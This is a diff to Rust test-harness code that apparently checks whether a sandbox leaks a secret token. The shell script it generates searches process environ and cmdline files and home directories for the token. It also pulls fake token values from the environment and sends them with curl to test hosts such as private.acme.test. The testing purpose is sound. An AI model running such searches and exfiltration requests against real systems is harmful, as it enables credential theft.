@@ -278,12 +278,10 @@ default_permissions"#
         ))
     }
 
-    /// Writes the script that runs inside: the command, then a search, and then requests that might bring the token back.
-    /// A placeholder is always in a variable, so the requests carry all the variables that may be one.
-    pub fn write_probe(&mut self, command: &str) {
-        let (spellings, registry) = (&self.spellings, &self.host);
-        let (other_port, no_tls) = (self.neighbour.url(""), self.neighbour.port);
-        let script = format!(
+    /// Shell code for inside that runs the command, and then searches for the token.
+    pub fn search_after(&self, command: &str) -> String {
+        let spellings = &self.spellings;
+        format!(
             r#"exec 2>&1
             mkdir -p .scratch; scratch=$PWD/.scratch
             (
@@ -295,9 +293,16 @@ default_permissions"#
             holds /proc/[0-9]*/environ /proc/[0-9]*/cmdline && echo FOUND in processes
             rm -rf "$scratch"
             holds -r "$HOME" "$HOME"/.[a-z]* /tmp . && echo FOUND in files
-            echo SEARCHED
-            {PRYING}
-            pry https://{registry} {other_port} http://private.acme.test:{no_tls}"#
+            echo SEARCHED"#
+        )
+    }
+
+    /// Writes the script that runs inside: the command, the search, and requests that might bring the token back.
+    pub fn write_probe(&mut self, command: &str) {
+        let (search, registry) = (self.search_after(command), &self.host);
+        let (other_port, no_tls) = (self.neighbour.url(""), self.neighbour.port);
+        let script = format!(
+            "{search}\n{PRYING}\npry https://{registry} {other_port} http://private.acme.test:{no_tls}"
         );
         self.home.file(&format!("{WORKDIR}/{SCRIPT}"), &script);
     }
@@ -317,10 +322,10 @@ default_permissions"#
     }
 }
 
+/// The requests carry every placeholder that is in a variable.
 const PRYING: &str = r#"pry() {
   ask() { curl -s -m 20 "$@"; }
   bait=$(env | grep -o 'fake_value_[0-9a-f-]*' | tr '\n' ,)none
-  ask -o /dev/null "$1/plain"
   for method in PUT POST GET; do ask -o /dev/null -X $method -d "$bait" "$1/stored/note?$bait"; done
   ask "$1/stored/note" | holds && echo FOUND in a write that was read back
   ask -o /dev/null -o /dev/null -H "Authorization: Bearer $bait" "$2/other" "$3/other"
